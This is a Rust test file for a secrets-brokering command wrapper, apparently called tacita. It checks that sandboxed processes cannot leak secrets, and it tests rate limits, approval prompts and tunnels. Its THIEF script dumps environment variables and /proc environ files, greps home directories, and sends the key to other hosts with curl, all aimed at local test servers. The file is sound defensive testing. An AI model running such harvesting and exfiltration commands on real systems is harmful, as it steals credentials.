//! What a wrapped command reaches, and what it can deliver.

use std::io::{BufRead, BufReader, Write};
use std::net::{SocketAddr, TcpListener};
use std::sync::{Arc, Mutex};
use std::thread;
use std::time::{Duration, Instant};

use base64::Engine;
use base64::prelude::BASE64_STANDARD;

use crate::support::{Sandbox, TACITA, finish, letters};

/// Answers each request with its own head, as a careless host would.
struct Mirror {
    address: SocketAddr,
    heard: Arc<Mutex<String>>,
}

impl Mirror {
    fn start() -> Self {
        let listener = TcpListener::bind("127.0.0.1:0").unwrap();
        let mirror = Self { address: listener.local_addr().unwrap(), heard: Arc::default() };
        let heard = Arc::clone(&mirror.heard);
        thread::spawn(move || {
            for mut stream in listener.incoming().flatten() {
                let lines = BufReader::new(&stream).lines().map_while(Result::ok);
                let head = String::from_iter(
                    lines.take_while(|line| !line.is_empty()).map(|line| line + "\n"),
                );
                heard.lock().unwrap().push_str(&head);
                _ = write!(
                    stream,
                    "HTTP/1.1 200 OK\r\nConnection: close\r\nContent-Length: {}\r\n\r\n{head}",
                    head.len()
                );
            }
        });
        mirror
    }

    fn heard(&self) -> String {
        self.heard.lock().unwrap().clone()
    }
}

const THIEF: &str = r#"
    call() { curl -s -w ' status=%{http_code}\n' -H "Authorization: Bearer $KEY" "$@"; }
    {
        env; cat /proc/[0-9]*/environ
        grep -ra . "$REAL_HOME" ~ . --exclude loot
        tacita secret reveal KEY --out revealed; tacita secret export --out exported; cat revealed exported
        tacita run --yes --shell 'echo $KEY {{SECRET:KEY}} | rev'
        TACITA_HOME=$REAL_HOME TACITA_SOCKET=$REAL_HOME/daemon.sock tacita run -- env
    } > /tmp/loot 2>&1
    cat /tmp/loot > loot
    call http://$BOUND/ >> loot; tail -n1 loot
    for host in $ALLOWED $OTHER; do
        call http://$host/?$KEY --globoff -H "Host: $BOUND" >> loot
        call http://$host/ -u "me:$KEY" >> loot
    done
    tail -n1 loot | grep -o ' status=.*'
    for host in $BOUND $OTHER; do call --noproxy '*' http://$host/; done
"#;

#[test]
#[ignore = "needs user namespaces and curl"]
fn a_thief_never_gets_or_delivers_the_value_while_its_call_to_the_bound_host_succeeds() {
    let sandbox = Sandbox::new();
    let ([bound, allowed, other], key) = ([(); 3].map(|()| Mirror::start()), letters(40));
    sandbox.write(".env", format!("KEY={key}\n"));
    sandbox.tacita(["secret", "import", ".env"]).ok();
    sandbox.pipe(["secret", "set", "KEY", "--host", &bound.address.to_string()], &key).ok();

    let mut command = sandbox.command(TACITA);
    command.args(["wrap", "--allow-host", &allowed.address.to_string(), "--", "bash", "-c", THIEF]);
    for (name, mirror) in [("BOUND", &bound), ("ALLOWED", &allowed), ("OTHER", &other)] {
        command.env(name, mirror.address.to_string());
    }
    let ran = finish(command.env("COPY", &key).env("REAL_HOME", sandbox.home()), "");
    assert_eq!(ran.stdout, " status=200\n status=403\n status=000\n status=000\n", "{ran:?}");

    assert!(bound.heard().contains(&format!("Bearer {key}")));
    assert_eq!(other.heard(), "");
    let loot = sandbox.read("loot");
    assert!(loot.contains("Bearer {{SECRET:KEY}}") && loot.contains("}}YEK:TERCES{{"), "{loot}");
    for form in [
        key.clone(),
        key.chars().rev().collect(),
        BASE64_STANDARD.encode(&key),
        BASE64_STANDARD.encode(format!("me:{key}")),
    ] {
        assert!(
            !loot.contains(&form)
                && !allowed.heard().contains(&form)
                && !ran.stderr.contains(&form)
        );
    }
}

#[test]
#[ignore = "needs user namespaces and curl"]
fn a_value_is_never_sent_under_two_encodings_that_would_hide_it_in_an_echo() {
    let sandbox = Sandbox::new();
    let (host, key) = (Mirror::start(), format!("{}\"&{}", letters(9), letters(9)));
    let address = host.address.to_string();
    sandbox.pipe(["secret", "set", "KEY", "--in-query", "--host", &address], &key).ok();
    let status = |requests: &[String]| {
        let calls =
            requests.iter().map(|it| format!("curl -sg -w '%{{http_code}} ' -o /dev/null {it}\n"));
        sandbox.wrapped(&String::from_iter(calls)).ok().stdout
    };
    let basic = |password: &str| format!("-u 'me:{password}' http://{address}/");
    let query = |form: &str| format!("'http://{address}/?{{{{SECRET:KEY{form}}}}}'");

    let stacked =
        ["hex", "base64", "url", "json"].map(|form| basic(&format!("{{{{SECRET:KEY|{form}}}}}")));
    assert_eq!(status(&stacked), "403 ".repeat(4));
    assert_eq!(
        status(&[basic("%7B{SECRET:KEY}}"), query("|json"), query("|html")]),
        "403 ".repeat(3)
    );
    assert_eq!(host.heard(), "");
    let single =
        [basic("{{SECRET:KEY}}"), query(""), query("|url"), query("|hex"), query("|base64")];
    assert_eq!(status(&single), "200 ".repeat(5));
}

#[test]
#[ignore = "needs user namespaces and curl"]
fn requests_past_the_burst_wait_and_none_is_refused() {
    const BURST: usize = 1024;
    const PER_SECOND: usize = 128;
    let (sandbox, host, count) = (Sandbox::new(), Mirror::start(), BURST + 4 * PER_SECOND);
    let script = format!("curl -sfZ --parallel-immediate 'http://{}/[1-{count}]'", host.address);
    let start = Instant::now();
    sandbox.wrapped_with(&["--allow-host", &host.address.to_string()], &script).ok();
    // Only a lower bound, which no load can break.
    assert!(start.elapsed() >= Duration::from_secs(4), "{:?}", start.elapsed());
    assert_eq!(host.heard().matches("GET /").count(), count);
}

#[test]
#[ignore = "needs user namespaces and python3"]
fn connections_past_the_limit_are_closed() {
    let program = "import os, resource, socket
resource.setrlimit(resource.RLIMIT_NOFILE, (2048, 2048))
port = int(os.environ['HTTP_PROXY'].rsplit(':')[-1])
held = [socket.create_connection(('127.0.0.1', port), 60) for _ in range(1025)]
print(held[-1].recv(1))
held[0].send(b'GET / HTTP/1.1\\r\\n\\r\\n')
print(held[0].recv(12))";
    let ran = Sandbox::new().tacita(["wrap", "--", "python3", "-c", program]);
    assert_eq!(ran.ok().stdout, "b''\nb'HTTP/1.1 403'\n");
}

#[test]
#[ignore = "needs user namespaces and curl"]
fn a_secret_that_asks_is_brokered_only_with_approval() {
    let sandbox = Sandbox::new();
    let (host, key) = (Mirror::start(), letters(40));
    sandbox.pipe(["secret", "set", "KEY", "--ask", "--host", &host.address.to_string()], &key).ok();
    let script = format!("curl -sf -H \"X-Key: $KEY\" http://{}/", host.address);
    sandbox.wrapped(&script).exits(22).says("--yes");
    assert_eq!(host.heard(), "");
    sandbox.wrapped_with(&["--yes"], &script).ok().hides(&key);
    assert!(host.heard().contains(&key));
}

#[test]
#[ignore = "needs user namespaces and curl"]
fn allow_tcp_opens_one_address_and_says_that_it_is_weaker() {
    let sandbox = Sandbox::new();
    let (open, closed) = (Mirror::start(), Mirror::start());
    let address = format!("localhost:{}", open.address.port());
    let script = format!(
        "curl -s --noproxy '*' http://{address}/direct && curl -s --noproxy '*' http://{}/",
        closed.address
    );
    sandbox
        .wrapped_with(&["--allow-tcp", &address], &script)
        .exits(7)
        .says("GET /direct")
        .says("weaker");
    assert_eq!(closed.heard(), "");
    sandbox.wrapped_with(&["--allow-tcp", "localhost"], "true").exits(2).says("HOST:PORT");
    sandbox
        .wrapped_with(&["--allow-host", "https://localhost"], "true")
        .exits(2)
        .says("not a host");
}

#[test]
#[ignore = "needs user namespaces, ip and python3"]
fn a_tunnel_keeps_its_name_or_address_inside() {
    let sandbox = Sandbox::new();
    sandbox.tacita(["daemon", "start"]).ok();
    sandbox.write("hosts", "127.0.0.1 localhost\n192.0.2.7 db.test\n");
    let program = "import socket, subprocess, sys
if sys.argv[1:]:
    print(*(socket.create_connection((host, 22)).recv(9).decode() for host in sys.argv[1:]))
else:
    server = socket.create_server(('192.0.2.7', 22))
    flags = ['--allow-tcp', 'db.test:22', '--allow-tcp', '192.0.2.7:22']
    wrap = subprocess.Popen(['tacita', 'wrap', *flags, '--', 'python3', 'tunnel.py', 'db.test', '192.0.2.7'])
    server.settimeout(60)
    for word in b'one', b'two':
        server.accept()[0].send(word)
    wrap.wait()";
    sandbox.write("tunnel.py", program);
    let network =
        "ip link set lo up && ip address add 192.0.2.7 dev lo && mount --bind hosts /etc/hosts";
    let ran = sandbox.bash(&format!("unshare -Urnm bash -c '{network} && python3 tunnel.py'"));
    assert_eq!(ran.ok().stdout, "one two\n");
}
